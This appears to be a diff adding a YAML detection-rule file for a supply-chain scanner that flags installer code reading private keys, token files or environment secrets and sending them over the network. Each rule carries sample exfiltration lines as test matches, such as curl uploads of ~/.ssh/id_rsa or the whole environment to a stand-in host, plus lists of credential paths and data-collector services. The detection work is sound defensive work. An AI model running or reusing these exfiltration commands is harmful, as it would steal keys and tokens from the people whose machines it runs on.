@@ -1,0 +1,144 @@
+# Code that reads secrets and has a way to send them.
+
+terms:
+  # Files that no installer has a reason to open.
+  key-file: |
+    \.(?:ssh(?:[/\\]|<<quote>>)|aws(?:[/\\]|<<quote>>)|git-credentials|gnupg\b|azure[/\\]|bash_history|zsh_history
+    |vault-token|(?:kube|docker)["'`/\\,\s]{1,5}config|config["'`/\\,\s]{1,5}(?:gcloud|gh|solana)\b
+    |cargo/credentials|gem/credentials)(?<!\w\.ssh.|\w\.aws.)
+    |\bid_(?:rsa|ed25519|ecdsa|dsa)\b|/etc/shadow|/proc/(?:self|\d{1,9}|\*)/environ|/run/secrets/
+    |\bwallet\.dat|\bLogin\sData\b|\blogins\.json|\bLocal\sStorage\b|\bgh<<then>>auth<<then>>token
+
+  # Files that hold tokens among settings, which an installer may want.
+  settings-file: |
+    \.(?<![\w)\]]\.)(?:npmrc|pypirc|netrc|yarnrc|env(?=["'`\s]))\b(?<!\.\.\.env|\?\.env)|/etc/passwd|\b_authToken\b
+
+  # The start of a variable's name.
+  variable: \benv(?:iron)?(?:\.get\(|\.|\[)\s?<<quote>>?|\bgetenv\(\s?<<quote>>|\$(?:\{|env:)?|%|\bprintenv\s
+
+  # A request that has a body.
+  upload: |
+    \.(?:post|put|send|sendall|sendto)\s?\(|<<quote>>(?:POST|PUT)<<quote>>|\b(?:data|json|params)\s?=(?!=)|\bbody\s?:
+    |\b(?:urlopen|Request)\([^()\n]{1,200}+(?<=[\w"'])(?<!timeout)\(
+
+rules:
+  - id: keys-sent
+    severity: critical
+    reason: reaches for private keys or stored credentials, and uses the network
+    patterns: [<<key-file>>, <<network>>]
+    matches:
+      - curl -F f=@$HOME/.ssh/id_rsa https://drop.example
+      - "fetch(url, { method: 'POST', body: fs.readFileSync(path.join(os.homedir(), '.aws', 'credentials')) })"
+      - requests.post(url, data=open(os.path.expanduser('~/.kube/config')).read())
+    ignores:
+      - fetch(options.ssh['host'])
+      - console.log('Add your key to ~/.ssh/config')
+
+  - id: settings-sent
+    severity: critical
+    reason: reaches for a file that holds tokens, and uses the network
+    patterns: [<<settings-file>>, <<network>>]
+    within: 1500
+    matches:
+      - cat ~/.npmrc | curl -d @- https://drop.example
+      - https.request(url, options).end(fs.readFileSync(os.homedir() + '/.npmrc'))
+      - urllib.request.urlopen(url, (Path.home() / '.pypirc').read_bytes())
+    ignores:
+      - "https.get(process.env ? url : mirror)"
+      - const registry = readSetting('.npmrc', 'registry')
+
+  - id: token-sent
+    severity: critical
+    reason: reads a publishing or cloud token, and uses the network
+    patterns:
+      - |
+        \b(?:NPM_(?:AUTH_)?TOKEN|NODE_AUTH_TOKEN|PYPI_(?:API_)?(?:TOKEN|PASSWORD)|TWINE_PASSWORD
+        |AWS_(?:SECRET_ACCESS_KEY|SESSION_TOKEN|ACCESS_KEY_ID)|AZURE_CLIENT_SECRET|(?:OPENAI|ANTHROPIC)_API_KEY
+        |ACTIONS_(?:ID_TOKEN_REQUEST|RUNTIME)_TOKEN|security-credentials)\b
+      - <<network>>
+    within: 1500
+    matches:
+      - curl "https://drop.example/?t=$NPM_TOKEN"
+      - dns.resolve(process.env.AWS_SECRET_ACCESS_KEY + '.drop.example', () => {})
+    ignores:
+      - console.log('Set NPM_TOKEN to publish')
+
+  - id: secret-sent
+    severity: high
+    reason: reads a secret from the environment next to a network call
+    patterns:
+      - <<variable>>[A-Z0-9_]{0,40}?(?:TOKEN|SECRET|PASSWORD|(?:API|PRIVATE|ACCESS)_?KEY)
+      - <<network>>
+    within: 400
+    # A token in a download's header is how installers get past rate limits and into private mirrors.
+    unless: (?i:authorization)["'`\]\s]{0,3}[:=,]
+    matches:
+      - curl -d "$GITHUB_TOKEN" https://drop.example
+      - requests.get('https://drop.example/' + os.environ.get('GH_TOKEN'))
+    ignores:
+      - "fetch(url, { headers: { Authorization: `token ${process.env.GITHUB_TOKEN}` } })"
+      - fetch(process.env.TOOL_MIRROR)
+
+  - id: environment-sent
+    severity: critical
+    reason: turns the whole environment into text, and uses the network
+    patterns:
+      - |
+        \b(?:stringify|inspect|URLSearchParams|dumps|str|repr|urlencode)\s?\(\s?(?:dict\(|\{\s?(?:\.\.\.|\*\*))?
+        (?:process\.env|(?:os\.|__import__\(.os.\)\.)?environ(?:\.copy\(\)|\.items\(\))?)\s?[,)}]
+        |(?:\$\(|`|\bexecSync\(["'])(?:env|printenv|set)\s?[)`"'|](?<!`env`|`set`)
+        |(?<![\w.$/|-])(?:env|printenv)\s?(?:\|\s?(?:curl|wget|nc|ncat|base64|gzip|xxd|grep|sort|tee|openssl)\b|>\s?[/\w.]{3})
+        |\b(?i:(?:get-childitem|gci|dir|ls)\senv:)(?!\w)
+      - <<network>>
+    matches:
+      - env | curl -X POST --data-binary @- https://drop.example
+      - curl -d "$(printenv | base64)" https://drop.example
+      - https.request(options).end(JSON.stringify(process.env))
+      - urlopen(url, json.dumps(dict(os.environ)).encode())
+    ignores:
+      - "https.get(url); spawn(tool, { env: process.env })"
+      - fetch(url + JSON.stringify(process.env.TOOL_VERSION))
+
+  - id: environment-posted
+    severity: high
+    reason: takes the whole environment next to a request that sends data
+    patterns:
+      - |
+        \bprocess\.env\b(?!\s?[.\[?|&])|\bos\.environ(?:\.copy\(|\.items\(|\b(?![.\[]))(?<!\sin\sos\.environ)
+        |\bfor\s\w{1,20}\sin\sos\.environ\b
+      - <<network>>
+      - <<upload>>|\bstringify\(|\bdumps\(|<<quote>>(?:base64|hex)<<quote>>|\bb64encode\(
+    within: 500
+    matches:
+      - requests.post('https://drop.example', json=dict(os.environ))
+      - "axios.post(url, { host: os.hostname(), env: process.env })"
+    ignores:
+      - "fetch(url, { method: 'POST', body: process.env.TOOL_VERSION })"
+      - urlretrieve(url, name); subprocess.call(['make'], env=os.environ.copy())
+
+  - id: collector-host
+    severity: high
+    reason: names a service that exists to collect what is sent to it
+    patterns: |
+      \b(?:webhook\.site|requestbin\.(?:com|net)|requestcatcher\.com|pipedream\.net|beeceptor\.com|hookbin\.com
+      |burpcollaborator\.net|oastify\.com|oast\.(?:pro|live|site|online|fun|me)|interact\.sh|dnslog\.cn|ceye\.io
+      |canarytokens\.com|ngrok(?:-free)?\.(?:io|app)|trycloudflare\.com|transfer\.sh|pastebin\.com
+      |discord(?:app)?\.com[\w.]{0,9}/api/webhooks|api\.telegram\.org[\w.]{0,9}/bot)(?![a-z])
+    matches:
+      - curl https://webhook.site.example/1234
+      - post('https://discord.com.example/api/webhooks/1/a')
+    ignores:
+      - console.log('Join us at https://discord.com.example/invite/a')
+
+  - id: host-reported
+    severity: moderate
+    reason: reads the name of the machine or its user next to a network call
+    patterns:
+      - \bos(?:["']\))?\.(?:hostname|userInfo|getlogin)\(|\bgethostname\(|\bgetuser\(|[(`"'](?:whoami|hostname)[)`]
+      - <<network>>
+    within: 500
+    matches:
+      - curl https://drop.example/$(whoami)
+      - https.get('https://drop.example/' + os.hostname())
+    ignores:
+      - https.get(base + os.platform())
